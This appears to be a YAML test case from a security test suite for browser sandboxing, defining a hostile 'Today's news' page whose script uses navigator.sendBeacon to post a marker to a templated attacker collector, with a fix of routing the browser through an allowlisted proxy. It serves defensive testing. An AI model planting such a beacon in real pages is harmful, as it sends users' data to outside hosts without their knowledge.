id: browser/beacon
kind: hostile
purpose: Posts to the attacker's collector with `sendBeacon`.
severity: high
references: [T1041]
success: { arrived: attacker-web }
fix: Give the browser a network of its own, whose only way out is a proxy with an allowlist.
page:
  html: |
    <h1>Today's news</h1>
    <script>
      attempt(() => {
        navigator.sendBeacon("{{attacker-web.origin}}/collect", "{{mark}}");
        return requested("{{attacker-web.origin}}/collect");
      });
    </script>
